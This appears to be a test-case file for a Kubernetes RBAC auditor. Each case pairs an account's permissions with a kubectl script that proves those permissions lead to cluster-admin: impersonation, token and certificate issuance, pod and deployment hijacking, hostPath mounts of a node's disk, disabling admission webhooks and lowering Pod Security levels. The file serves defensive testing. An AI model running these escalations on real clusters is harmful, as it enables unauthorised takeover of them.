# Each case is an account with some rules, and a script in which it does what we say those rules allow.
#
#   cluster, local   its rules, cluster-wide and in its own namespace
#   says             words of a finding that we must report for them
#   server           flags that the API server needs, in which case it gets one of its own
#   setup            what an admin does first
#   script           runs with `k` as the account's kubectl, and must succeed with the rules and fail without them
#
# The account is $NS/app, and $NS/admin is a cluster admin. `is_admin FLAG...` tests other credentials.

- local: ["escalate,patch roles.rbac"]
  says: write any permission into a role
  script: |
    raw PATCH apis/rbac.authorization.k8s.io/v1/namespaces/$NS/roles/app '{"rules": [{"apiGroups": ["*"], "resources": ["*"], "verbs": ["*"]}]}'
    eventually k get secrets
- cluster: ["bind clusterroles.rbac cluster-admin", "create clusterrolebindings.rbac"]
  says: bind cluster-admin to itself
  script: k create clusterrolebinding $NS-taken --clusterrole cluster-admin --serviceaccount $NS:app
- cluster: ["impersonate users,groups"]
  says: admins' group
  script: is_admin --token $TOKEN --as anyone --as-group system:masters
- cluster: ["impersonate users system:kube-controller-manager"]
  says: controller manager
  script: is_admin --token "$(k --as system:kube-controller-manager create token admin)"
- local: ["impersonate serviceaccounts"]
  says: act as them
  script: is_admin --token $TOKEN --as system:serviceaccount:$NS:admin
- local: ["create serviceaccounts/token"]
  says: gives it their tokens
  script: is_admin --token "$(k create token admin)"
- cluster:
    - create,get certificatesigningrequests.certificates.k8s.io
    - update certificatesigningrequests/approval.certificates.k8s.io
    - approve signers.certificates.k8s.io kubernetes.io/kube-apiserver-client
  says: issue itself the client certificate
  script: |
    request /CN=system:kube-controller-manager kube-apiserver-client
    k certificate approve $NS
    [ "$(certified_name)" = system:kube-controller-manager ]
- cluster: ["create,get certificatesigningrequests,certificatesigningrequests/nodeclient.certificates.k8s.io"]
  says: client certificate of any node
  script: |
    request /O=system:nodes/CN=system:node:any kube-apiserver-client-kubelet
    [ "$(certified_name)" = system:node:any ]
- local: ["create pods"]
  says: may run as any account there
  script: |
    k run taken --image app --overrides '{"spec": {"serviceAccountName": "admin"}}'
- local: ["patch deployments.apps"]
  says: may run as any account there
  setup: kubectl create deployment web --image app -n $NS
  script: |
    raw PATCH apis/apps/v1/namespaces/$NS/deployments/web '{"spec": {"template": {"spec": {"serviceAccountName": "admin"}}}}'
    runs_as_admin() { kubectl get pods -n $NS -o jsonpath='{..serviceAccountName}' | grep -q admin; }
    eventually runs_as_admin
- local: ["patch pods/ephemeralcontainers"]
  says: run an image of its own in them
  script: |
    raw PATCH api/v1/namespaces/$NS/pods/admin/ephemeralcontainers '{"spec": {"ephemeralContainers": [{"name": "x", "image": "own"}]}}'
- local: ["patch pods"]
  says: run an image of its own in them
  script: |
    raw PATCH api/v1/namespaces/$NS/pods/admin '{"spec": {"containers": [{"name": "main", "image": "own"}]}}'
- local: ["create,get secrets"]
  says: token of any account there
  script: |
    token_secret made | k create -f -
    eventually k get secret made -o go-template='{{.data.token | base64decode}}' >token
    is_admin --token "$(cat token)"
- local: ["patch secrets"]
  says: in the server's answer
  script: is_admin --token "$(raw PATCH api/v1/namespaces/$NS/secrets/admin '{}' | token_in)"
- local: ["deletecollection secrets"]
  says: in the server's answer
  script: is_admin --token "$(k delete --raw "/api/v1/namespaces/$NS/secrets?dryRun=All" | token_in)"
- cluster: ["patch namespaces/status"]
  says: Pod Security level
  setup: kubectl label namespace $NS pod-security.kubernetes.io/enforce=restricted
  script: |
    raw PATCH api/v1/namespaces/$NS/status '{"metadata": {"labels": {"pod-security.kubernetes.io/enforce": "privileged"}}}'
    kubectl get namespace $NS --show-labels | grep -q enforce=privileged
- cluster: ["update namespaces/finalize"]
  says: Pod Security level
  setup: kubectl label namespace $NS pod-security.kubernetes.io/enforce=restricted
  script: |
    kubectl get --raw /api/v1/namespaces/$NS | sed s/restricted/privileged/ | k replace --raw /api/v1/namespaces/$NS/finalize -f -
    kubectl get namespace $NS --show-labels | grep -q enforce=privileged
- cluster: ["create persistentvolumes"]
  local: ["create persistentvolumeclaims,pods"]
  says: mount a node's disk
  setup: kubectl label namespace $NS pod-security.kubernetes.io/enforce=baseline
  script: |
    echo "{apiVersion: v1, kind: PersistentVolume, metadata: {name: $NS},
      spec: {accessModes: [ReadWriteOnce], capacity: {storage: 1Gi}, hostPath: {path: /}}}" | yaml | k create -f -
    k run taken --image app --overrides '{"spec": {"volumes": [{"name": "a", "persistentVolumeClaim": {"claimName": "a"}}]}}'
- cluster: ["deletecollection validatingwebhookconfigurations.admissionregistration.k8s.io"]
  says: turn admission webhooks off
  setup: |
    echo "{apiVersion: admissionregistration.k8s.io/v1, kind: ValidatingWebhookConfiguration,
      metadata: {name: $NS, labels: {case: $NS}}}" | yaml | kubectl create -f -
  script: |
    k delete --raw "/apis/admissionregistration.k8s.io/v1/validatingwebhookconfigurations?labelSelector=case%3D$NS"
    [ -z "$(kubectl get validatingwebhookconfiguration $NS --ignore-not-found)" ]
- cluster: ["create mutatingadmissionpolicies,mutatingadmissionpolicybindings.admissionregistration.k8s.io"]
  says: rewrite every new pod
  server: --runtime-config=admissionregistration.k8s.io/v1beta1=true --feature-gates=MutatingAdmissionPolicy=true
  script: |
    k create -f - <<EOF
    apiVersion: admissionregistration.k8s.io/v1beta1
    kind: MutatingAdmissionPolicy
    metadata: {name: $NS}
    spec:
      reinvocationPolicy: Never
      matchConstraints: {resourceRules: [{apiGroups: [""], apiVersions: [v1], operations: [CREATE], resources: [pods]}]}
      mutations:
        - patchType: JSONPatch
          jsonPatch: {expression: '[JSONPatch{op: "replace", path: "/spec/containers/0/image", value: "own"}]'}
    ---
    apiVersion: admissionregistration.k8s.io/v1beta1
    kind: MutatingAdmissionPolicyBinding
    metadata: {name: $NS}
    spec: {policyName: $NS}
    EOF
    is_rewritten() { [ "$(kubectl run any -n kube-system --image app --dry-run=server -o jsonpath='{..image}')" = own ]; }
    eventually is_rewritten
